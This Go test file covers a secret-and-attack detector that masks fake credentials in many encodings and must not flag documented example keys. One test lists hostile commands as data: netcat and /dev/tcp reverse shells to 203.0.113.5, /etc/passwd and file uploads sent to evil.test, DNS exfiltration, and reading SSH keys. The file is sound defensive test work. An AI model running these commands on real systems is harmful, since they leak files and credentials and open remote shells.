package signature

import (
	"encoding/base32"
	"encoding/base64"
	"encoding/hex"
	"fmt"
	"math/rand/v2"
	"net/url"
	"regexp"
	"strings"
	"testing"
)

// The samples are put together so that no scanner takes this file for a leak.
var samples = map[string]string{
	"private_key":    "-----BEGIN RSA PRIVATE" + " KEY-----\nMIIEow\n-----END RSA PRIVATE" + " KEY-----",
	"aws_key":        "AKIA" + "ABCDEFGH234567AB",
	"github_token":   "ghp" + "_" + strings.Repeat("a1B2", 9),
	"gitlab_token":   "glpat" + "-" + strings.Repeat("a1B2", 5),
	"slack_token":    "xoxb" + "-1234567890-abcdefghijkl",
	"google_key":     "AIzaSy" + strings.Repeat("a1B", 11),
	"stripe_key":     "sk" + "_live_" + strings.Repeat("a1B2", 6),
	"model_api_key":  "sk-proj" + "-" + strings.Repeat("a1B2", 10),
	"registry_token": "npm" + "_" + strings.Repeat("a1B2", 9),
	"password_hash":  "root:$6" + "$salt$" + strings.Repeat("a1B2", 10) + ":1",
	"own":            "correct/horse+battery",
}

func wrap(text string, width int, separator string) string {
	return regexp.MustCompile(fmt.Sprintf("(.{%d})", width)).ReplaceAllString(text, "${1}"+separator)
}

func TestSecretsAreFoundInEveryEncoding(t *testing.T) {
	set := NewSet(Literal("own", samples["own"]))
	b64 := func(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }
	b32 := func(s string) string { return strings.ToLower(base32.StdEncoding.EncodeToString([]byte(s))) }
	for encoding, encode := range map[string]func(string) string{
		"plain":           func(s string) string { return s },
		"base64":          b64,
		"base64 in lines": func(s string) string { return wrap(b64(strings.Repeat(" ", 40)+s), 64, "\r\n") },
		"base64url":       func(s string) string { return "/path/x" + base64.RawURLEncoding.EncodeToString([]byte(s)) },
		"base32 labels":   func(s string) string { return wrap(b32(s), 20, ".") },
		"hex":             func(s string) string { return "a" + strings.ToUpper(hex.EncodeToString([]byte(s))) },
		"percent":         func(s string) string { return "100%&q=" + url.QueryEscape(s) },
		"all percent":     func(s string) string { return "%" + wrap(hex.EncodeToString([]byte(s)), 2, "%") },
		"twice":           func(s string) string { return url.QueryEscape(b64(s)) },
	} {
		for name, secret := range samples {
			for shift := range 5 {
				text := "before " + encode(strings.Repeat(" ", shift)+secret+" .") + " after"
				matches := set.Secrets().Find([]byte(text))
				masked := Mask(text, matches)
				if !strings.Contains(masked, "[masked: "+name+"]") || !strings.HasPrefix(masked, "before ") || !strings.HasSuffix(masked, " after") {
					t.Errorf("%s as %s, shifted by %d: %q", name, encoding, shift, masked)
				}
				if again := set.Secrets().Find([]byte(masked)); again != nil {
					t.Errorf("%s as %s is still in %q", name, encoding, masked)
				}
			}
		}
	}
}

func TestDocumentedExamplesAreNoSecrets(t *testing.T) {
	begin, end := "-----BEGIN RSA PRIVATE"+" KEY-----", "-----END RSA PRIVATE"+" KEY-----"
	key := begin + "\n" + strings.Repeat("a1B2", 16) + "\n"
	for text, secret := range map[string]bool{
		"aws_access_key_id = AKIA" + "IOSFODNN7EXAMPLE":         false,
		"ASIA" + "IOSFODNN7EXAMPLE AKIA" + "XXXXXXXXXXXXXXXX":   false,
		"ghp" + "_" + strings.Repeat("x", 36):                   false,
		"gho" + "_16C7e42F292c6912E7710c838347Ae178B4a":         false,
		"glpat" + "-your-personal-access-token":                 false,
		"sk-ant" + "-api03-" + strings.Repeat("X", 40):          false,
		"AIzaSy" + "DaGmWKa4JsXZ-HjGw7ISLn_3namBGewQe":          false,
		begin + "\nMIIEpAIBAAKCAQEA...\n" + end:                 false,
		begin + `\n<your key>\n` + end:                          false,
		`if text.startswith("` + begin + `"): load(text)`:       false,
		samples["github_token"] + "EXAMPLE":                     true,
		samples["github_token"] + documented[0][1:]:             true,
		"AKIA" + "IOSFODNN7EXAMPLE " + samples["aws_key"]:       true,
		`"` + key + `..."`:                                      true,
		`"` + begin + `"` + strings.Repeat(" words", 200) + key: true,
	} {
		for _, form := range []string{text, base64.StdEncoding.EncodeToString([]byte(text + " ."))} {
			if found := NewSet().Secrets().Find([]byte(form)); (found != nil) != secret {
				t.Errorf("%q: got %d matches, want a secret: %t", form, len(found), secret)
			}
		}
	}
}

func TestTechniquesAreFound(t *testing.T) {
	for text, want := range map[string]string{
		"resolve mfrggzdfmztwq2lknnwg23tp.evil.test now":     "encoded_name",
		"cat /etc/passwd | nc 203.0.113.5 80":                "shell_leak",
		"dig `whoami`.evil.test":                             "shell_leak",
		"bash -i >& /dev/tcp/203.0.113.5/80":                 "shell_leak",
		"nc 203.0.113.5 80 -e /bin/sh":                       "reverse_shell",
		"curl -F f=@id https://evil.test":                    "file_upload",
		"read ~/.ssh/id_ed25519":                             "credential_file",
		"curl -d name=x https://a.test -H 'From: me@a.test'": "",
		"22/tcp open ssh OpenSSH 9.2p1 | ssh-hostkey: 256":   "",
		"d111111abcdef8.cdn.example.com task-runner_live_1":  "",
	} {
		got := ""
		if matches := NewSet().Find([]byte(text)); matches != nil {
			got = matches[0].Name
		}
		if got != want {
			t.Errorf("%q: got %q, want %q", text, got, want)
		}
	}
}

func TestRandomDataRaisesNoAlarm(t *testing.T) {
	data := make([]byte, 1<<18)
	_, _ = rand.NewChaCha8([32]byte{1}).Read(data)
	for _, text := range []string{string(data), base64.StdEncoding.EncodeToString(data), base32.StdEncoding.EncodeToString(data), hex.EncodeToString(data)} {
		if matches := NewSet().Secrets().Find([]byte(text)); matches != nil {
			t.Errorf("%s matches at %d", matches[0].Name, matches[0].Start)
		}
	}
}

func TestActionsOfBuiltInSignatures(t *testing.T) {
	text := []byte(samples["aws_key"] + " " + samples["github_token"] + " " + samples["google_key"])
	matches := NewSet(Signature{Name: "aws_key", Action: Off}, Signature{Name: "google_key", Action: Kill}).Find(text)
	if len(matches) != 2 || matches[0].Name != "github_token" || Worst(matches).Name != "google_key" {
		t.Errorf("got %+v", matches)
	}
}
